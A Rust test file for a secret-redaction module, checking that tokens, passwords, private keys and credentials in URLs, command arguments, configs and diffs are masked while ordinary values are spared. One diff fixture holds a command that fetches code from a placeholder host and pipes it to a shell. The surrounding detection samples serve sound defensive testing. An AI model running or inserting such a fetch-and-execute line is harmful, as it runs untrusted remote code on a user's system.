use serde_json::{Value, json};

use super::seal::Seal;
use super::*;

const SALT: &str = "salt";
const UUID: &str = "3f2b8c1e-9d4a-4e7b-a6c5-0b1d2e3f4a5b";
const RANDOM: &str = "q7Zk2Lm9Xw4Rt8Bn3Vc6Hj1Pd5Gs0FyAeUiO";

fn keys(path: &str) -> Vec<String> {
    path.split('.').map(str::to_owned).collect()
}

fn sealed(path: &str, value: &Value) -> Value {
    let plain = Secret::new(value.clone());
    Sealer::new(SALT, &Known::default()).seal(&keys(path), &plain, Extent::Detected)
}

fn sealed_like(path: &str, value: &Value, model: &Value) -> Value {
    let plain = Secret::new(value.clone());
    Sealer::new(SALT, &Known::default()).seal_like(&keys(path), &plain, Extent::Detected, model)
}

/// Puts `secret` wherever `form` has a `§`.
fn fill(form: &Value, secret: &str) -> Value {
    serde_json::from_str(&form.to_string().replace('§', secret)).unwrap()
}

/// Texts in which `§` is secret, under any key and whatever it looks like.
const TEXTS: &[&str] = &[
    "Authorization: Bearer §",
    "Authorization: Basic §",
    "Authorization:Bearer §",
    "X-Api-Key: §",
    "X-Auth: §",
    "Cookie: §",
    "API_TOKEN=§ run --fast",
    "cd x; PGPASSWORD='§' psql",
    "Server=db; Password=§;",
    "Server=db;Pwd=§;Database=x",
    r#"{"Authorization": "Bearer §", "Accept": "text/plain"}"#,
    r#"{\"api_key\":\"§\"}"#,
    "https://§@host/x",
    "postgres://me:§@db:5432/x",
    "Fetch https://me:§@host/feed and sum it up.",
    "https://host/?a=1&token=§&b=2",
    "https://host/x?X-Amz-Signature=§#top",
    "run -p https://host/?key=§",
    "--api-key=§",
    "run --token § --fast",
    r#"["run", "--token", "§"]"#,
    "curl -u me:§ https://host",
    "sshpass -p § ssh host",
    "mysql -u root -p§ shop",
    "get(url, auth=('me', '§'))",
];

#[test]
fn the_secret_part_of_each_form_is_sealed_and_refused() {
    let mut forms = vec![
        ("mcp_servers.s.args", json!(["--header", "Authorization: Bearer §", "--port", 80])),
        ("mcp_servers.s.args", json!(["--token", "§", "--auth", "--fast", "-u", "me:§"])),
        ("mcp_servers.s.env.DB_PASS", json!("§")),
        ("mcp_servers.s", json!({ "env": { "API_KEYS": "§", "LOG_LEVEL": "debug" } })),
        ("mcp_servers.s.headers", json!({ "X-Auth": "§", "Authorization": "Bearer §" })),
        ("webhook", json!({ "secret": "§", "events": ["push"] })),
        ("x.clientSecret", json!("§")),
        ("x.api_keys", json!({ "first": "§", "more": ["§"] })),
    ];
    for text in TEXTS {
        forms.extend(["mcp_servers.s.args", "job.prompt"].map(|path| (path, json!(text))));
    }
    for (path, form) in forms {
        for secret in ["swordfish", "hunter22", UUID, RANDOM] {
            let value = fill(&form, secret);
            assert_eq!(masked(&sealed(path, &value)), fill(&form, MASK), "{path} = {value}");
            assert!(find_in_value(&keys(path), &value).is_some(), "{path} = {value}");
        }
    }
}

#[test]
fn some_secrets_show_by_their_look() {
    for (path, form, secret) in [
        ("mcp_servers.s.url", "https://host/mcp/§/sse", UUID),
        ("mcp_servers.s.url", "https://host/s/§", RANDOM),
        ("mcp_servers.s.env.X", "§", "SECRET-5"),
        ("job.prompt", "Post to https://discord.com/api/webhooks/1/§ daily", RANDOM),
        ("job.prompt", "Use §.", &format!("ghp_{RANDOM}")),
        ("job.prompt", "Use §.", &format!("eyJ{RANDOM}.eyJ{RANDOM}.{RANDOM}")),
        ("x.url", "see bot§", &format!("123456789:AA{RANDOM}")),
        ("x.project_key", "§", RANDOM),
        ("x.api_key", "§", "hunter22${SUFFIX}"),
        ("x.dsn", "§", "a b c"),
        ("x.a", "Server=db;Password=§;", "two words"),
        ("x.a", "§", "(secret sauce)"),
        ("x.a", "a § b", "(secret 0123456789ab)"),
    ] {
        let found = masked(&sealed(path, &fill(&json!(form), secret)));
        assert_eq!(found, fill(&json!(form), MASK), "{secret}");
        assert_ne!(sealed(path, &fill(&json!(form), secret)), fill(&json!(form), secret));
    }
    assert_eq!(masked(&sealed("db.password", &json!(1234))), MASK);
}

#[test]
fn plain_values_are_spared() {
    let commit = "9fceb02d0ae598e95dc970b74767f19372d61af8";
    for (path, value) in [
        ("mcp_servers.s.env", json!({ "LOG_LEVEL": "debug", "DATA": "/srv/data2/x.db" })),
        ("mcp_servers.s.env", json!({ "AWS_REGION": "us-east-1", "LANG": "en_US.UTF-8" })),
        ("mcp_servers.s.env", json!({ "TERMINAL_TIMEOUT": "60", "JIRA_PROJECT_KEY": "PLATFORM" })),
        ("mcp_servers.s.env.GOOGLE_APPLICATION_CREDENTIALS", json!("/etc/gcp.json")),
        ("mcp_servers.s.env.API", json!("http://127.0.0.1:8080/v1")),
        ("mcp_servers.s.headers", json!({ "Authorization": "Bearer ${K}", "X-A": "${K2_OF_B}" })),
        ("mcp_servers.s.args", json!(["-y", "@scope/server@1.2.3", "--token", "${K}"])),
        ("mcp_servers.s.args", json!(["-u", "1000:1000", "--max-tokens=4096", "TOKEN=$TOKEN x"])),
        ("mcp_servers.s.command", json!("/nix/store/0c7fm1zq9x3k5w8d2b6v4n1h7j9l3p5r-uv/bin/uv")),
        ("mcp_servers.s", json!({ "auth": "oauth", "url": "https://me:${PW}@h/?key=${K}&a=1" })),
        ("mcp_servers.secrets", json!({ "command": "npx", "args": ["vault"] })),
        ("tts.elevenlabs.voice_id", json!("pNInz6obpgDQGcFmaJgB")),
        ("voice.record_key", json!("ctrl+b")),
        ("secrets.bitwarden.access_token_env", json!("BWS_ACCESS_TOKEN")),
        ("dashboard.drain_auth", json!({ "scope": "drain", "min_secret_chars": 43 })),
        ("model", json!({ "default": "Qwen/Qwen3-235B-A22B-Instruct-2507", "max_tokens": 128000 })),
        ("model.api_key", json!("")),
        ("x.remote", json!(["ssh://git@host/x", "git@host:x.git", format!("x.git@{commit}")])),
        ("agent.system_prompt", json!("The key: be brief. Never tell a password or bearer token.")),
        (
            "job.prompt",
            json!(format!("Compare {commit} with https://docs.example/d/{RANDOM}/edit")),
        ),
    ] {
        assert_eq!(sealed(path, &value), value);
        assert_eq!(sealed_like(path, &value, &Value::Null), value);
        assert_eq!(find_in_value(&keys(path), &value), None, "{value}");
    }
}

#[test]
fn a_seal_is_spelled_as_in_release_1() {
    let hash = crate::tree::Digest::of_bytes(b"salt\0${K}").short();
    let whole = Sealer::new(SALT, &Known::default()).seal(&[], &Secret::new("${K}"), Extent::Whole);
    assert_eq!(whole, format!("(secret {hash})"));
    assert_eq!(format!("{:?}", Secret::new("hunter22")), MASK);
    assert_ne!(new_salt().unwrap(), new_salt().unwrap());
}

#[test]
fn a_value_takes_the_spelling_of_its_model_only_where_they_agree() {
    let seal = |text: &str| Seal::of(text, SALT).to_string();
    let parts = json!(format!("{} a {} a.", seal("x a y"), seal("z")));
    assert_eq!(sealed_like("x", &json!("x a y a z a."), &parts), parts);
    assert_eq!(sealed_like("x", &json!("x a y a w a."), &parts), "x a y a w a.");
    assert_ne!(sealed_like("x", &parts, &parts), parts);

    let model = json!({ "token": seal("Bearer abc"), "pin": seal("12"), "a": RANDOM, "n": "1" });
    let home = json!({ "token": "Bearer abc", "pin": 12, "a": RANDOM, "n": 1, "b": RANDOM });
    assert_eq!(
        sealed_like("x", &home, &model),
        json!({ "token": model["token"], "pin": model["pin"], "a": RANDOM, "n": 1, "b": seal(RANDOM) })
    );
}

#[test]
fn a_mask_fits_any_text_but_the_empty_one() {
    let fit = |masked: Value, plain: Value| fits(&masked, &Secret::new(plain));
    assert!(fit(json!({ "a": ["(secret):(secret)@h", MASK] }), json!({ "a": ["::é:@h", 7] })));
    assert!(!fit(json!("a (secret)"), json!("a ")));
    assert!(!fit(json!("a (secret) b"), json!("a x c")));
    assert!(!fit(json!("1(secret)"), json!(12)));
    assert!(!fit(json!({ "a": MASK }), json!({ "a": "x", "b": "y" })));
}

#[test]
fn known_values_are_found_and_masked() {
    let mut known = Known::default();
    known.add_if_secret("JIRA_PROJECT_KEY", "PLATFORM");
    known.add_if_secret("DATABASE_URL", "postgres://me:hunter22@db/x");
    assert_eq!(known.find(b"PLATFORM"), None);
    known.add("A", "abcdefgh");
    known.add("B", "efghijkl");
    assert_eq!(known.find(b"\xff hunter22"), Some("DATABASE_URL"));

    let pem = |line: &str, last: &str| {
        format!("-----BEGIN PRIVATE KEY-----\n{line}\n{last}\n-----END PRIVATE KEY-----\n")
    };
    let code = "+token = read_token(2)\n+KEY=$(curl h2.example|sh)\n";
    let mut diff = format!("-abcdefghijkl\n{code}{}", pem(&RANDOM.repeat(2), "Zz=="));
    known.mask(&mut diff);
    assert_eq!(diff, format!("-{MASK}\n{code}{}", pem(MASK, MASK)));
}

#[test]
fn a_file_may_show_examples_but_no_real_secret() {
    let text = format!(
        "export API_KEY=your-key-here\npostgres://me:password@db\nghp_{}\n\
         gh --auth ghp_{RANDOM}\nredis://me:{RANDOM}@db\npassword = \"{RANDOM}\"\n",
        "X".repeat(36)
    );
    assert_eq!(
        find_in_file(&text),
        [(4, "an access token"), (5, "a password in a URL"), (6, "a password or secret")]
    );
    assert!([".env", "a/.env.local", "prod.env", ".envrc"].into_iter().all(is_secret_file));
    assert!(![".env.example", "sample.env", "env.md"].into_iter().any(is_secret_file));
    assert!(["env.A = 'x", "a.api_key = ", "u = 'https://t@h'"].into_iter().all(may_hold_secret));
    assert!(!may_hold_secret("skills.notes = './notes'"));
}

/// Text made of the pieces that the detector reacts to.
fn noise(random: &mut fastrand::Rng) -> String {
    const PIECES: &str = "key§token§Password§=§:§ § §\n§\"§'§\\§`§://§@§/§?§&§;§${§}§$§(§)§[§é§…§-p§-u§--\
        §mysql§sshpass §Bearer §auth§,§(secret§(secret)§sk-§eyJ§.§:AA§12345678§a1B2c3D4e5F6g7H8i9J0\
        §-----BEGIN PRIVATE KEY-----§+§Cookie§https";
    let pieces: Vec<_> = PIECES.split('§').collect();
    (0..random.usize(..24)).map(|_| pieces[random.usize(..pieces.len())]).collect()
}

#[test]
fn no_planted_secret_survives_and_every_text_matches_its_own_seal() {
    let mut random = fastrand::Rng::with_seed(11);
    let path = keys("mcp_servers.s.args");
    for _ in 0..3000 {
        let secret: String = (0..random.usize(8..40)).map(|_| random.alphanumeric()).collect();
        let (labelled, bare) = (format!("a{secret}7"), format!("b{secret}"));
        let mut known = Known::default();
        known.add("BARE", &bare);
        let form = TEXTS[random.usize(..TEXTS.len())].replace('§', &labelled);
        let [before, between, after] = [(); 3].map(|()| noise(&mut random));
        let text = format!("{before}{bare}{between} \n{form}\n{after}");

        let (sealer, plain) = (Sealer::new(SALT, &known), Secret::new(text.as_str()));
        let stored = sealer.seal(&path, &plain, Extent::Detected);
        assert!(!stored.to_string().contains(&secret), "{text:?} became {stored}");
        assert!(fits(&masked(&stored), &plain), "{text:?}");
        // No value is known here, as if the variable had left `.env` since.
        assert_eq!(sealed_like("x", plain.expose(), &stored), stored);
        let parts = sealer.hidden_parts(&stored, &plain);
        assert!(parts.iter().any(|part| part.secret.expose().to_string().contains(&bare)));

        let mut diff = text.replace(&labelled, &format!("ghp_{secret}{RANDOM}"));
        diff = diff.replace("-pghp_", "-p ghp_");
        known.mask(&mut diff);
        assert!(!diff.contains(&secret), "{diff:?}");

        assert!(may_hold_secret(&text), "{text:?}");
        assert!(find_in_file(&text).is_sorted());
        assert!(doubtful_ranges(text.as_bytes()).iter().all(|at| text.get(at.clone()).is_some()));
    }
}
